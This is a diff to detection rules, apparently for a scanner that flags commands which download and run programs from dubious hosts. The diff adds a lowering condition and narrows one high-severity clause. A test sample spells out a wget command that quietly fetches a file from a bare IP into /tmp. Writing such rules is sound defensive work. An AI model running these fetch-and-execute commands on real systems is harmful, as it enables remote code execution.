@@ -55,7 +55,7 @@ rules:
       - clause: run ~3 program ~3 from ~2 dubious|program_link
     lower:
       high: ["stranger|free-hosting|forge|unresolved !plain-http !encoded !load"]
-      medium: ["publisher|index !plain-http !encoded", "local !eval", "unresolved via-file", "near !drop !address"]
+      medium: ["publisher|index !plain-http !encoded", "local !eval", "unresolved via-file", "near !drop !address", "via-file part"]
     must_match:
       - shell: |
           wget -q http://203.0.113.7/a -O /tmp/a
@@ -183,7 +183,7 @@ rules:
       - all:
           - {clause: install|fetch ~8 program_link, when: "!publisher !index"}
           - {clause: required}
-          - {clause: run ~3 program|outside_file|executable}
+          - {clause: run ~3 program|executable}
         severity: high
       - all:
           - {clause: unpack ~6 to ~2 archive_password}
